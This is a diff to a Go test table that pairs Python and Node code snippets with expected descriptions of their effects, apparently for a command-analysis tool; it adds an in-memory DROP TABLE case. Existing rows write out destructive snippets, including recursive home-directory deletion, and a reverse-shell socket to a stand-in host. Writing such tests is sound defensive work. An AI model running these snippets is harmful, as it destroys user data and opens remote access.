@@ -55,6 +55,7 @@ var programs = [][3]string{
 	{"python", `exec("import os; os.remove('a')")`, "delete a"},
 	{"python", `s=socket.socket();s.connect(("x.test",1));os.dup2(s.fileno(),0)`, "send x.test; evaluate"},
 	{"python", `sqlite3.connect("a.db").execute("DROP TABLE a")`, "query DROP TABLE a"},
+	{"python", `sqlite3.connect(":memory:").execute("DROP TABLE a")`, ""},
 	{"node", `require('fs').rmSync(require('os').homedir(), {recursive: true})`, "delete -r ~"},
 	{"node", "const {execSync} = require('child_process'); execSync(`rm ${process.env.HOME}/a`)", "run rm ~/a"},
 	{"node", `import {rm} from 'node:fs/promises'; await rm('/a', {recursive: true})`, "delete -r /a"},
